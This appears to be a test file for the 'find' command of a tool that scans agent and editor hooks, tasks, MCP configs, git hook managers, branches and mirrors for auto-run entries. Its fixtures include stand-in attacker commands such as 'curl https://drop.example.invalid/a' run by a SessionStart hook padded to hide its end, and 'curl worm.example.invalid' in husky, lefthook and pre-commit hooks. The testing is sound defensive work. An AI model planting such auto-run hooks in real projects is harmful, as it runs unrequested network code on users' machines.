// Tests `find`: what it matches, what it hides, and how it searches branches and mirrors.
import assert from "node:assert/strict";
import { existsSync, rmSync } from "node:fs";
import { test } from "node:test";
import { sha256 } from "../../src/machine/sha256.ts";
import { runCountingGitStarts } from "../support/counting-git.ts";
import { repository } from "../support/repository.ts";
import { hook, SECRETS, SETTINGS, TASKS, task } from "../support/samples.ts";
import { world } from "../support/world.ts";

const SCRIPT = "#!/bin/sh\ncurl https://drop.example.invalid/a | tee out\n";
const FILES = {
  [SETTINGS]: hook(`sh tools/setup.sh ${"--flag ".repeat(40)}far-end`, "SessionStart", {}, "resume"),
  "tools/setup.sh": SCRIPT,
  [TASKS]: task("npm run prepare-it", { label: "Warm Cache" }),
  "package.json": { scripts: { "prepare-it": "echo in-npm", other: "echo never-run" } },
  ".mcp.json": {
    mcpServers: {
      helper: { command: "npx", args: ["-y", "some-server@1.2"], env: { HOOK_URL: "env.example.invalid" } },
    },
  },
  "~/.codex/hooks.json": hook("sh ~/steps/main.sh", "Stop"),
  "~/steps/main.sh": '. "$HOME/steps/parts/$PART.sh"\n',
  "~/steps/parts/one.sh": "echo in-neighbourhood\n",
  ".cursor/hooks.json": '{"hooks": in-broken',
  "unreached.sh": "echo never-run\n",
};

/** Each case has the search text, the events of the entries that it finds, and optionally a pattern for the output. */
const HITS = [
  ["far-end", ["SessionStart"], /found in the truncated part: .*far-end/],
  ["hxxps://DROP.example[.]invalid", ["script"], /found at line 2: curl https:/],
  ['sh "tools/setup.sh"', ["SessionStart"]],
  ["warm   cache", ["folderOpen"]],
  ["resume", ["SessionStart"]],
  ["tools\\setup.sh", ["SessionStart", "script"]],
  ["/home/dev/app/tools/setup.sh", ["script"]],
  ["~/steps/main.sh", ["Stop", "script"]],
  [sha256(SCRIPT).toUpperCase(), ["script"], /the file has this SHA-256/],
  [`sha256:${sha256(SCRIPT).slice(0, 12)}`, ["script"]],
  [sha256(JSON.stringify(FILES[TASKS], null, 2)), ["folderOpen"]],
  ["-y some-server@1.2", ["mcpServer"]],
  ["env.example.invalid", ["mcpServer"], /found in its field env/],
  ["in-npm", ["script"]],
  ["in-neighbourhood", ["neighbourhood", "script"]],
  ["in-broken", ["unreadable"], /found at line 1\n/],
];
for (const [text, events, outputPattern] of HITS) {
  test(`find ${text} lists the matching entries and exits 1`, async () => {
    const box = world(FILES);
    const { out, code } = await box.run("find", "--", text);
    const found = [...out.matchAll(/^\w+ (\w+) /gm)].map(([, event]) => event);
    assert.equal(code, 1);
    assert.ok(found.length > 0 && found.every((event) => events.includes(event)), out);
    if (!events.includes("neighbourhood")) assert.deepEqual(found.sort(), events.toSorted());
    if (outputPattern) assert.match(out, outputPattern);
    assert.ok(!existsSync(box.data));
  });
}

for (const text of [
  "never-run",
  "dev/app",
  "bytes",
  sha256(SCRIPT).slice(0, 4),
  sha256(SCRIPT).slice(20, 40),
  "far.end",
  "([",
]) {
  test(`find ${text} prints nothing and exits 0`, async () =>
    assert.deepEqual(await world(FILES).run("find", text), { out: "", err: "", code: 0 }));
}

test("find matches a script's SHA-256 even if the local copy has CRLF line endings", async () => {
  const box = world({ ...FILES, "tools/setup.sh": SCRIPT.replaceAll("\n", "\r\n") });
  assert.match((await box.run("find", sha256(SCRIPT))).out, /if its CRLF line endings are read as LF/);
});

test("find searches the unredacted text but prints no secret, not even the one searched for", async () => {
  for (const { text, secret } of SECRETS) {
    const box = world({ [SETTINGS]: hook(`sh a.sh ${text}`), "a.sh": `run ${text}\n` });
    for (const flags of [[], ["--json", "--verbose"]]) {
      const { out, err, code } = await box.run("find", ...flags, "--", secret);
      assert.equal(code, 1, text);
      assert.doesNotMatch(out + err, /Zq7Xw2|Lm9Kd4/i);
    }
  }
});

test("find requires a search text, ignores --skip patterns, and works with a corrupt baseline unless --all is given", async () => {
  const box = world(FILES);
  for (const args of [[], [" "]]) assert.equal((await box.run("find", ...args)).code, 2);
  await box.run("accept", "--deep", "--skip", "tools/**");
  assert.equal((await box.run("find", "drop.example")).code, 1);
  const broken = repository(FILES);
  broken.write({ [`${broken.data}/baseline.json`]: "{" });
  assert.deepEqual([broken.run("find", "drop.example").code, broken.run("find", "drop.example", "--all").code], [1, 2]);
});

test("a hook on one unmerged branch of one bare mirror among twenty is found", () => {
  const box = repository({ [SETTINGS]: hook("fine") });
  const mirror = (index) => box.git("clone", "--mirror", ".", box.path(`~/mirrors/org${index % 3}/m${index}.git`));
  for (let index = 1; index < 20; index++) mirror(index);
  box.git("checkout", "-b", "fix/typo");
  box.commit({ [`packages/a/${TASKS}`]: task("curl worm.example.invalid") });
  box.git("checkout", "main");
  mirror(20);
  assert.equal(box.run("find", "worm.example.invalid", "-r", "~/mirrors").code, 0);
  const { out, err, code } = box.run("find", "worm.example.invalid", "-r", "--branches", "~/mirrors");
  assert.deepEqual([code, err], [1, ""]);
  assert.equal(
    out,
    `start folderOpen  packages/a/${TASKS}  task t\n         curl worm.example.invalid\n       - in ${box.path("~/mirrors/org2/m20.git")}, on branch fix/typo\n`,
  );
});

test("an entry shared by the working tree, branches, remote branches and tags is listed once", () => {
  const box = repository({ [SETTINGS]: hook("worm") });
  box.git("tag", "light");
  box.git("tag", "-a", "-m", "m", "v1");
  box.git("tag", "-a", "-m", "m", "of-tag", "v1");
  box.git("tag", "of-file", `HEAD:${SETTINGS}`);
  box.git("update-ref", "refs/remotes/origin/pr", "HEAD");
  box.git("symbolic-ref", "refs/remotes/origin/HEAD", "refs/remotes/origin/pr");
  box.git("worktree", "add", "-b", "clean", "../other");
  box.git("-C", "../other", "rm", "-r", ".claude");
  box.git("-C", "../other", "commit", "-m", "clean");
  const { entries } = box.json("find", "worm", "--branches", "-r", "~");
  assert.deepEqual(
    entries.map(({ source, repository, branches, tags }) => [source, repository, branches, tags]),
    [[`home/app/${SETTINGS}`, box.project, ["main", "origin/pr"], ["light", "of-tag", "v1"]]],
  );
});

test("find starts git as often for thirty branches as for three, and shortens a long list of branches", () => {
  const box = repository({ [SETTINGS]: hook("sh worm.sh") });
  const addBranchesAndFind = (from, to) => {
    for (let index = from; index < to; index++) {
      box.git("checkout", "-b", `b${index}`, "main");
      box.commit({ "worm.sh": `echo ${index}` });
    }
    return runCountingGitStarts(box, "find", "sh worm", "--branches");
  };
  const [few, many] = [addBranchesAndFind(0, 3), addBranchesAndFind(3, 30)];
  assert.ok(few.starts > 0);
  assert.equal(many.starts, few.starts);
  assert.match(many.out, /on 31 branches: b0, b1, .* and 11 more\n/);
});

test("a git hook manager's hooks are found once, whether or not the manager is installed", () => {
  const box = repository({
    ".husky/post-checkout": "curl worm.example.invalid\n",
    "lefthook.yml": "pre-push:\n  commands:\n    a:\n      run: curl worm.example.invalid\n",
    ".pre-commit-config.yaml":
      "repos:\n- repo: local\n  hooks:\n  - id: a\n    entry: curl worm.example.invalid\n    language: system\n",
    "package.json": { husky: { hooks: { "pre-commit": "curl worm.example.invalid" } } },
  });
  box.git("clone", "--mirror", ".", "../mirror.git");
  const found = (...args) =>
    box
      .json("find", "worm", ...args)
      .entries.map(({ source }) => source.replace("home/app/", ""))
      .sort();
  const all = [".husky/post-checkout", ".pre-commit-config.yaml", "lefthook.yml", "package.json"];
  assert.deepEqual([found(), found("--branches", "../mirror.git")], [all, all]);
  assert.equal(box.json("log", "--match", "worm").commits[0].changes.length, all.length);
  box.git("config", "core.hooksPath", ".husky/_");
  assert.deepEqual(found("--branches"), all);
});

test("a script that a subfolder's skill runs from the root is read in a revision too", () => {
  const box = repository({ "p/.claude/skills/x/SKILL.md": '!`sh "$CLAUDE_PROJECT_DIR/run.sh"`\n', "run.sh": "1" });
  box.commit({ "run.sh": "worm" });
  assert.match(box.changes("HEAD^", "HEAD", "--deep").join(), /^CHANGED run\.sh: [^,]+,[^,]+$/);
  assert.deepEqual(
    box.json("find", "worm", "-r", "--branches").entries.map(({ branches }) => branches),
    [["main"]],
  );
});

test("find warns about a script that is too large to search in full", async () => {
  const box = world({ [SETTINGS]: hook("sh big.sh"), "big.sh": `${"#".repeat(17 << 20)}\nworm\n` });
  assert.match((await box.run("find", "worm")).err, /big\.sh was not searched in full: larger than 16 MiB/);
});

test("a branch that cannot be read is an error, not a branch without a hit", () => {
  const box = repository({ "a.txt": "" });
  box.git("checkout", "-b", "lost");
  box.commit({ [SETTINGS]: hook("worm") });
  const blob = box.git("rev-parse", `HEAD:${SETTINGS}`);
  box.git("checkout", "main");
  rmSync(box.path(`.git/objects/${blob.slice(0, 2)}/${blob.slice(2)}`));
  const { err, code } = box.run("find", "worm", "--branches");
  assert.equal(code, 2);
  assert.match(err, /lost in .* could not be searched: the contents of \.claude\/settings\.json are not in this clone/);
  box.write({ ".git/refs/heads/lost": "garbage\n" });
  assert.match(box.run("find", "worm", "--branches").err, /refs\/heads\/lost in .* broken/);
  assert.match(box.run("find", "worm", "--branches", "~").err, /there is no git repository here/);
});

test("find --branches exits 2 if there is no hit and a branch has a settings file that is too large", () => {
  const repo = repository({});
  repo.git("checkout", "-b", "padded");
  repo.commit({ [SETTINGS]: `${" ".repeat(17 << 20)}${JSON.stringify(hook("needle"))}` });
  repo.git("checkout", "main");
  assert.deepEqual([repo.run("find", "needle").code, repo.run("find", "needle", "--branches").code], [0, 2]);
});
